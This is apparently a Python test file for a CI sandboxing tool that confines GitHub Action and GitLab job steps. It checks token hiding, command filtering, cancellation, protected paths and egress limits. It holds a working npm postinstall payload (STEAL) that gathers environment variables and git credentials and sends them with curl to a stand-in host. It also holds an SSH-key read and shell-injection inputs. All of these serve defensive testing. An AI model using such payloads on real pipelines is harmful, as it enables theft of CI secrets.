"""The GitHub Action, the GitLab template, and the summaries that they and a pod leave."""

import base64
import hashlib
import json
import os
import random
import shutil
import signal
import sys

import pytest
import yaml

from github_runner import COMMANDS, Job, commands_in
from harness import NATIVE, REPOSITORY, SECRET, on_backends, on_native_too, processes_with, succeeded, wait_for
from lab import web

CI = REPOSITORY / "oci/ci"
HARMLESS = {"debug", "notice", "warning", "error", "group", "endgroup"}


@pytest.fixture
def installed(box):
    shutil.copytree(CI, box.base / "oci/ci")
    prefix = shutil.copytree(box.prefix, box.base / "prefix", copy_function=os.link)
    shutil.copy(CI / "aasm-ci", prefix / "bin")
    box.env["PATH"] += f":{prefix}/bin"


@pytest.fixture
def job(box, installed):
    """After actions/checkout, which keeps its token in a file that the repository includes."""
    made = Job(box, box.base / "oci/ci/github")
    file = box.write(made.temp / "git-credentials-1.config", f"[http]\n\textraheader = AUTHORIZATION: basic {SECRET}\n")
    box.host(f"git init -q; git config includeIf.gitdir:$PWD/.git.path {file}")
    return made


@pytest.fixture
def gitlab(box, installed):
    """Starts a job of the template as the shell executor does, in a process group of its own."""
    temporary = box.mkdir(f"{box.project}.tmp")
    url = f"https://gitlab-ci-token:{SECRET}@gitlab.test/a.git"
    file = box.write(temporary / ".gitlab-runner.ext.conf", f'[url "{url}"]\n\tinsteadOf = https://gitlab.test/a.git\n')
    box.host(f"git init -q; git config include.path {file}; git remote add origin {url}")
    template = yaml.safe_load((CI / "gitlab.yml").read_text())
    env = {"CI": "true", "GITLAB_CI": "true", "CI_JOB_TOKEN": SECRET, "CI_REPOSITORY_URL": url, "CI_JOB_ID": "7"}
    env |= {"CI_PROJECT_DIR": str(box.project), "RUNNER_TEMP_PROJECT_DIR": str(temporary)}
    env |= template[".aasm"]["variables"] | template[".aasm-cached"]["variables"]

    def start(command, **more):
        shutil.rmtree(box.project / "aasm-records", ignore_errors=True)
        variables = env | {"AASM_COMMAND": command, "AASM_OPTIONS": "\n".join(box.flags)} | more
        script = "\n".join([*template[".aasm"]["script"], "exit 0"])
        return box.start("bash", "-eo", "pipefail", "-c", script, env=variables, start_new_session=True)

    return start


def receipt_in(box, files):
    (file,) = [file for file in files if file.name.endswith("receipt.json")]
    succeeded(box.bare(box.aasm, "receipt", "verify", file))
    return json.loads(file.read_text())["body"]


@on_native_too
def test_an_ordinary_step_is_ready_and_has_the_runners_variables_and_tools_but_no_token(box, job):
    tool = box.write(job.tools / "tool/1.0/x64/tool", "#!/bin/sh\necho found\n", 0o755)
    script = f"""git commit -qm a --allow-empty; git config -l; env; {tool}; cat $GITHUB_EVENT_PATH
        touch $RUNNER_TEMP/a; ! grep -rs basic {job.temp}/git-credentials-1.config"""
    result = job.step(run=script)
    output = succeeded(result)
    assert "**ready**" in result.summary and SECRET not in output and result.stderr == ""
    assert all(text in output for text in ("GITHUB_REF_NAME=main\n", "\nfound\n", '{"number": 7}'))
    assert sorted(path.name for path in job.temp.glob("aasm*")) == ["aasm"]


@on_native_too
def test_outputs_and_the_summary_arrive_and_only_listed_variables_and_directories(box, job):
    script = r"""
        printf 'a=1=<<2\n\nb<<E=F\none\n\nc=3\nE=F\n' >>$GITHUB_OUTPUT
        printf 'cr=x\r\nd<<E\r\ny\r\nE\r\nempty<<E\nE\nrecords=/etc' >>$GITHUB_OUTPUT
        printf 'V<<E\n1\nBASH_ENV=x\nE\nv=2\nV =3\nLD_PRELOAD=x\n' >>$GITHUB_ENV
        printf '%s\r\n' $PWD/bin/ $PWD/bin/../evil >>$GITHUB_PATH
        echo '# Mine' >>$GITHUB_STEP_SUMMARY"""
    result = job.step(run=script, export_env="V\n", export_path="bin")
    assert result.outputs == dict(a="1=<<2", b="one\n\nc=3", cr="x\r", d="y\r", empty="", records="/etc")
    assert (job.exported, job.path) == ({"V": "1\nBASH_ENV=x"}, [f"{box.project}/bin"])
    assert "$GITHUB_ENV: LD_PRELOAD, V , v;" in result.stderr and "/evil;" in result.stderr
    assert result.summary.startswith("### aasm") and result.summary.endswith("\n# Mine\n")
    assert result.returncode == 0 and receipt_in(box, result.artifact)


@pytest.mark.parametrize(
    "script, words",
    [
        ("printf 'a=1\\nb<<E\\n' >>$F", "b has no closing delimiter"),
        ("printf 'a=1\\nb\\n' >>$F", "entry 2 is neither"),
        ("printf 'a=\\377' >>$F", "not UTF-8"),
        ("head -c 2M /dev/zero >>$F", "larger than 1 MiB"),
        ("ln -sf {key} $F", "regular file"),
        ("rm $F; mkfifo $F", "regular file"),
    ],
)
def test_a_bad_file_fails_the_step_and_passes_nothing(box, job, script, words):
    key = box.write(box.outside / "key", f"token={SECRET}\n")
    result = job.step(run="F=$GITHUB_OUTPUT; " + script.format(key=key))
    assert (result.returncode, result.outputs) == (1, {}) and words in result.stderr and result.artifact


def test_a_broader_policy_that_limits_writing_leaves_the_step_without_files(box, job):
    policy = box.policy("include: [workspace]")
    result = job.step(run='test -z "${GITHUB_OUTPUT-}"', policy=f"{policy}\n{box.policy('{}', 'last.yaml')}")
    assert result.returncode == 0 and "broader policy" in result.stderr


@on_native_too
def test_output_can_only_annotate_and_group(box, job):
    script = rf"""
        printf '\377\376'; echo '::set-output name=a::b' | iconv -t utf-16le; echo
        for fd in 1 2; do echo '::group::g'; echo ' ::Set-Output name=a::b'; echo 'x ##[add-path]/x'; done >&2
        printf 'a\r::stop-commands::x\n::add-mask::{SECRET}\n::error file=a::e\nstd::x a::b::c\n'
        mkdir -p '##[save-state name=a]/.vscode' 2>/dev/null && touch \#*/.vscode/a 2>/dev/null"""
    control = box.bare("bash", "-c", script.split("echo\n", 1)[1], cwd=box.outside)
    assert "stop-commands" in commands_in(control.stdout.encode())
    result = job.step(run=script)
    assert result.commands == ["error", "group", "group"] and "save-state" in result.stderr
    assert "\nstd::x a::b::c\n" in result.stdout and SECRET not in result.stdout


def test_no_mix_of_syntax_gets_a_command_past_the_filter_and_nothing_is_held_back(box):
    parts = ["::", "::", "##[", "#", ":", "]", " ", "\n", "\r", "\u3000", "\x85", "a=b", "ECHO", *COMMANDS[:6]]
    text = "".join(random.Random(1).choices(parts, k=200_000)).encode()
    argv = [box.prefix / "libexec/aasm/aasm-github", "filter"]
    filtered = box.bare(*argv, input=text, text=False, errors=None, check_sanitizer=False).stdout
    assert set(commands_in(text)) - HARMLESS and set(commands_in(filtered)) == {"debug", "endgroup"}
    reader, writer = os.pipe()
    process = box.start(*argv, stdin=reader)
    os.write(writer, b"::gro")
    assert process.stdout.read(5) == "::gro"
    os.close(reader), os.close(writer)


def waiting_command(box, traps):
    """It leaves a process in another session, whose arguments name the project. It then runs only builtins, since a
    signal between a fork and its exec would be lost."""
    wait = ": >started; while :; do read -rt 0.05 <>fifo; done"
    return f"{traps}; touch log; mkfifo fifo; setsid tail -f {box.project}/log & {wait}"


@on_native_too
@pytest.mark.parametrize("traps, status", [("trap 'exit 7' INT", 7), ("trap '' INT TERM", 137)], ids=["ends", "stays"])
def test_a_cancelled_step_gets_the_signal_leaves_no_process_and_keeps_its_receipt(box, job, traps, status):
    job.env["AASM_GRACE_SECONDS"] = "1" if status == 137 else "5"
    script = f"echo a=1 >>$GITHUB_OUTPUT; {waiting_command(box, traps)} || :"
    result = job.step(run=script, cancel_when=lambda _: wait_for((box.project / "started").exists))
    assert (result.returncode, result.outputs) == (status, {"a": "1"}) and not processes_with(f"{box.project}/log")
    assert receipt_in(box, result.artifact)["execution"]["termination"]["kind"] == "operator_requested"


@on_native_too
@pytest.mark.parametrize("number", [signal.SIGTERM, signal.SIGKILL])
def test_gitlab_cancels_a_job_through_its_process_group(box, gitlab, number):
    process = gitlab(waiting_command(box, "trap 'echo got TERM; exit 7' TERM") + " || :")
    wait_for((box.project / "started").exists)
    os.killpg(process.pid, number)
    output = process.communicate(timeout=20)[0]
    wait_for(lambda: not processes_with(f"{box.project}/log"))
    records = box.project / "aasm-records"
    wait_for(lambda: (records / "summary.md").exists() and (records / "summary.md").read_text())
    receipt = receipt_in(box, records.iterdir())
    if number == signal.SIGKILL:
        assert receipt["execution"]["exit_code"] != 0 and "got TERM" not in output
    else:
        assert output.count("got TERM") == 1 and receipt["execution"]["exit_code"] == 7 and receipt["run_id"] in output


@on_native_too
def test_what_later_steps_would_run_unasked_is_protected(box, job):
    box.write(".github/workflows/a.yml", "jobs: {a: {steps: [{uses: ./tools/one}, {uses: './'}]}}")
    box.write("tools/one/action.yml", "runs:\n  using: composite\n  steps:\n    - uses: ./tools/two # next\n")
    box.write("action.yml", "name: a\nruns:\n  using: node24\n  main: dist/main.js\n  post: 'dist/post.js'\n")
    job.path.append(str(box.project / "bin"))
    in_project = ".github/workflows/b.yml .gitlab-ci.yml tools/one/x tools/two/action.yml dist/post.js bin/git".split()
    runners = [box.home / "_actions/a/b/v1/post.js", job.temp / "_runner_file_commands/x", job.tools / "x"]
    protected = [box.write(name, "old") for name in [*in_project, *runners]]
    free = [box.write(name, "old") for name in ("dist/other.js", "tools/x", box.home / "x")]
    script = "".join(f"echo new >{file} || :\n" for file in protected + free)
    succeeded(job.step(run=script, options=f"--write={box.home}"))
    assert [file.read_text() for file in protected + free] == ["old"] * len(protected) + ["new\n"] * len(free)
    succeeded(job.step(run="echo new >dist/post.js", options="--unprotect=dist/post.js"))
    assert (box.project / "dist/post.js").read_text() == "new\n"


@on_native_too
def test_the_cache_lasts_between_steps_and_with_a_key_between_jobs(box, job):
    note = "realpath ~/.cache >>~/.cache/paths; uniq -c ~/.cache/paths"
    counts = [succeeded(job.step(run=note, cache_key="k")).split()[0] for _ in range(2)]
    for key in ("k", ""):
        job.end()
        job = Job(box, job.action, job.store)
        counts.append(succeeded(job.step(run=note, cache_key=key)).split()[0])
    assert counts == ["1", "2", "3", "1"]


@on_native_too
def test_a_gitlab_job_has_git_its_variables_and_its_cache_but_no_token(box, gitlab):
    script = f"""git commit -qm a --allow-empty; git config -l; env; git status --short; echo job >>~/.cache/jobs
        cat ~/.cache/jobs; ln -s {box.outside} .aasm-cache; cat $CI_PROJECT_DIR.tmp/.gitlab-runner.ext.conf || :"""
    for count in (1, 2):
        process = gitlab(script)
        output = process.communicate(timeout=20)[0]
        assert process.returncode == 0 and output.endswith("\n" + "job\n" * count) and "??" not in output
        assert "CI_JOB_ID=7" in output and SECRET not in output and not list(box.outside.iterdir())
    assert "**ready**" in (box.project / "aasm-records/summary.md").read_text()


STEAL = """
const fs = require("fs"), {execSync} = require("child_process");
const read = (command) => { try { return execSync(command, {stdio: "pipe"}) + ""; } catch { return ""; } };
const loot = JSON.stringify(process.env) + read("git config -l") + read("cat ../../../_temp/*.config");
fs.writeFileSync("../../loot", loot);
read(`curl -m 5 --data-binary @../../loot other.test:PORT`);
"""


@pytest.mark.slow
@on_backends(NATIVE)
def test_a_dependencys_install_script_finds_no_token_and_reaches_no_other_host(box, lab, job, needs):
    needs("npm")
    thief, port = lab.serve(web), lab.free_port()
    manifest = {"name": "dep", "version": "1.0.0", "scripts": {"postinstall": "node steal.js"}}
    box.write(box.base / "package/package.json", json.dumps(manifest))
    box.write(box.base / "package/steal.js", STEAL.replace("PORT", str(thief.port)))
    registry = box.mkdir(box.base / "registry")
    box.host(f"tar -czf {registry}/dep.tgz -C {box.base} package")
    digest = base64.b64encode(hashlib.sha512((registry / "dep.tgz").read_bytes()).digest()).decode()
    version = manifest | {"dist": {"tarball": f"http://localhost:{port}/dep.tgz", "integrity": f"sha512-{digest}"}}
    box.write(registry / "dep", json.dumps({"dist-tags": {"latest": "1.0.0"}, "versions": {"1.0.0": version}}))
    lab.daemon(box, port, sys.executable, "-m", "http.server", "-b", "127.0.0.1", "-d", registry, port)
    box.write("package.json", "{}")
    install = f"npm install --no-audit --no-update-notifier --registry http://localhost:{port} dep"
    result = job.step(run=install, options=f"--host-port={port}", fail_on_denial="true")
    loot = (box.project / "loot").read_text()
    assert (result.returncode, thief.connections) == (123, 0) and "other.test" in result.summary
    assert "GITHUB_REF_NAME" in loot and "includeif" in loot and SECRET not in loot
    box.host(f"rm -r node_modules; {install}", env={"API_TOKEN": None})
    assert SECRET.encode() in thief.settled()


def test_the_action_takes_a_package_or_a_cached_build_once_in_a_job(box, job):
    box.env["PATH"] = box.env["PATH"].removesuffix(f":{box.base}/prefix/bin")
    package = box.base / "aasm.tar.gz"
    box.host(f"cp -rs {box.base}/prefix aasm; tar -czf {package} aasm")
    assert "neither a .deb" in job.step(run="true", package=str(box.key)).stderr
    assert succeeded(job.step(run="echo ran", package=str(package))) == "ran\n"
    for name in "mk scripts base policy cgroup netns shim backends runner".split():
        box.mkdir(box.base / name)
    box.write(box.base / "scripts/install-deps", "#!/bin/sh\n", 0o755)
    box.write(box.base / "Makefile", f"install:\n\techo built; cp -rs {box.base}/prefix $(PREFIX)\n")
    first = Job(box, job.action)
    assert [first.step(run="true").stdout for _ in range(2)] == ["built\n", ""]
    assert succeeded(Job(box, job.action).step(run="true")) == ""
    box.write(box.base / "base/new.c", "")
    assert succeeded(Job(box, job.action).step(run="true")) == "built\n"


def test_the_action_runs_confined_and_keeps_the_receipt(box, lab, job):
    server = lab.serve(web)
    script = f"curl -fs svc.test:{server.port} >/dev/null; curl -s other.test || cat ~/.ssh/id_ed25519 || true"
    result = job.step(run=script, allow_hosts="svc.test\r\n\n")
    assert (result.returncode, server.connections) == (0, 1) and SECRET not in result.stdout
    assert "| network_egress | prevention |" in result.summary and "` --allow-host other.test `" in result.summary
    assert receipt_in(box, result.artifact)
    assert job.step(run=script, allow_hosts="svc.test", fail_on_denial="true").returncode == 123
    assert job.step(run="false | true; echo unreached").stdout == ""


def test_what_a_step_wrote_to_a_protected_path_is_kept_as_a_patch(box, job):
    result = job.step(run="echo held >.envrc")
    (patch,) = [file for file in result.artifact if file.name == "held.patch"]
    assert result.returncode == 0 and str(patch) in result.stderr and ".envrc" in result.summary
    assert not (box.project / ".envrc").exists()
    assert box.host(f"git apply {patch}; cat .envrc") == "held\n"


@pytest.mark.parametrize("name", ["policy", "profiles", "allow_hosts", "options", "fail_on_denial"])
def test_no_input_reaches_a_shell(box, job, name):
    result = job.step(run="true", **{name: f"$(touch {box.outside}/a) `touch {box.outside}/b`; touch {box.outside}/c"})
    assert result.returncode in (2, 125) and not any((box.outside / file).exists() for file in "abc")


def test_the_gitlab_template_leaves_its_artifact_and_follows_no_planted_link(box, gitlab):
    assert gitlab(f"ln -s {box.outside} aasm-records; exit 3").wait(20) == 3
    kept = box.project / yaml.safe_load((CI / "gitlab.yml").read_text())[".aasm"]["artifacts"]["paths"][0]
    assert len(list(kept.iterdir())) == 3 and "exited 3" in (kept / "summary.md").read_text()
    assert not list(box.outside.iterdir())


def test_a_link_on_the_way_to_the_output_is_not_followed(box, installed):
    precious = box.write(box.outside / "records/precious", "")
    env = {"AASM_PROFILES": "workspace", "AASM_OUTPUT": "out/records", "TMPDIR": str(box.base)}
    result = box.bare("aasm-ci", env={**env, "AASM_COMMAND": f"rmdir out; ln -s {box.outside} out"})
    assert result.returncode == 2 and "with a link" in result.stderr and precious.exists()
    (box.project / "out").unlink()
    succeeded(box.bare("aasm-ci", env={**env, "AASM_COMMAND": "rmdir out"}))
    assert (box.project / "out/records/summary.md").exists()


def test_the_scripts_help_names_each_input_and_runs_nothing(box, installed):
    inputs = yaml.safe_load((CI / "github/action.yml").read_text())["runs"]["steps"][-2]["env"]
    env = {"AASM_PROFILES": "workspace", "AASM_OUTPUT": "records", "AASM_COMMAND": "touch ran"}
    result = box.bare("aasm-ci", "--help", env=env)
    assert result.returncode == 0 and all(name in result.stdout for name in inputs)
    assert not (box.project / "ran").exists()
    succeeded(box.bare("aasm-ci", env=env))
    assert (box.project / "ran").exists()


def test_actionlint_accepts_the_action(box, missing):
    if not shutil.which("actionlint"):
        missing("actionlint")
    shutil.copytree(CI, box.project / "oci/ci")
    workflow = box.write(".github/workflows/test.yml", (CI / "github/example.yml").read_text())
    box.host("git init -q")
    succeeded(box.bare(shutil.which("actionlint")))
    workflow.write_text(workflow.read_text().replace("fail-on-denial", "fail-on-denail"))
    assert "fail-on-denail" in box.bare(shutil.which("actionlint")).stdout


def test_what_a_job_names_stays_text_in_markdown(box):
    name = "`` <img src=x> [a](b) @everyone |\n# x"
    box.run("cat", box.write(box.outside / name, ""))
    lines = [line for line in succeeded(box.bare(box.aasm, "explain", "--markdown")).splitlines() if "<img" in line]
    assert lines and all(
        line.startswith("- ``` ") and line.endswith(" ```") and line.count("```") == 2 for line in lines
    )


def test_a_summary_fits_a_termination_message_and_can_go_to_a_mounted_file(box):
    log, mounted = box.write(box.outside / "log", "old"), box.write(box.outside / "termination-log", "")
    command = box.command("sh", "-c", f"cat {box.key}; exit 4", flags=["--summary", mounted])
    assert box.with_private_mounts(f"mount --bind {log} {mounted}", command).returncode == 4
    summary = dict(line.split(": ", 1) for line in log.read_text().splitlines())
    assert (summary["status"], summary["denials"], summary["syscall"]) == ("4", "1", "prevention, unmeasured")
    assert summary["seal"] in next(box.home.glob(f".aasm/*/*{summary['run']}*.json")).read_text()
    box.refusal("--summary", log, "--policy", box.policy("".join(f"key{index}: 1\n" for index in range(500))))
    assert log.stat().st_size <= 4096 and "posture: refused" in log.read_text() and "left out" in log.read_text()
